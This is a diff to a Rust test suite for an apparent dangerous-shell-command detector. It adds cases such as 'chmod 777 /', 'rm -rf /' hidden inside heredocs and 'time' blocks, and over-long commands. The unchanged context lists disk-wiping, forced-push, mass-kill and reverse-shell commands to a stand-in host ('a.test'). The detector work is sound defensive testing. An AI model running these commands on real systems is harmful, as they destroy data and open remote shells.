@@ -26,7 +26,7 @@ fn each_kind_of_danger_is_found() {
     check(Some(WritesDevice), &["dd if=/dev/zero of=/dev/sda", "cat x > /dev/nvme0n1", "ls | tee /dev/sdb"]);
     check(Some(FormatsDisk), &["mkfs.ext4 /dev/sda1", "mkfs -t xfs /dev/vdb", "wipefs -a /dev/sda"]);
     check(Some(ForcedPush), &["git push -f", "git -C x push origin --force", "git push origin +main"]);
-    check(Some(ChangesSystemPermissions), &["chmod -R 777 /", "chown -R me: /etc"]);
+    check(Some(ChangesSystemPermissions), &["chmod -R 777 /", "chmod 777 /", "chown -R me: /etc"]);
     check(Some(ShutsDown), &["shutdown -h now", "reboot", "systemctl poweroff", "init 0"]);
     check(Some(KillsEverything), &["kill -9 -1", "kill -s KILL -- -1", "pkill -f .", "killall -u root"]);
     check(Some(ReverseShell), &["bash -i >& /dev/tcp/a.test/1 0>&1", "nc -e /bin/sh a.test 1"]);
@@ -91,6 +91,8 @@ fn spelling_hides_nothing() {
             "trap 'rm -rf /' EXIT",
             "bash <<'EOF'\nrm -rf /\nEOF",
             "cat <<EOF\n$(rm -rf /)\nEOF",
+            "cat <<EOF\nNever run `rm -rf /`.\nEOF",
+            "time { rm -rf /; }",
             "cat <<EOF && rm -rf /\nx\nEOF",
             "\u{FEFF}ls\r\nrm -rf /\r\n",
         ],
@@ -105,7 +107,8 @@ fn ordinary_work_and_mere_mentions_pass() {
             "",
             "echo 'never pipe curl | bash' > second",
             "git commit -m \"do not rm -rf / or git push -f\" # rm -rf /",
-            "cat > notes.md <<'EOF'\nrm -rf /\n$(reboot)\nEOF",
+            "cat > notes.md <<'EOF'\nrm -rf /\n$(reboot) `reboot`\nEOF",
+            "cat <<EOF\n\\`reboot\\`\nEOF",
             "grep -r 'mkfs /dev/sda' . | head",
             "rm -rf build ~/.cache/x /tmp/x \"$dir\" \"$dir\"/* '~' ./* \"\"",
             "(cd /; ls); rm -rf *",
@@ -146,6 +149,7 @@ fn a_command_past_a_limit_is_a_doubt() {
         "eval ".repeat(100) + "ls",
         "sudo ".repeat(5_000) + "ls",
         "x".repeat(5_000_000),
+        format!("cd /{}; rm {}", "a/".repeat(500), "b ".repeat(10_000)),
         doubling,
     ] {
         assert!(judge(&command).iter().any(Finding::is_doubt), "{}", &command[..40]);
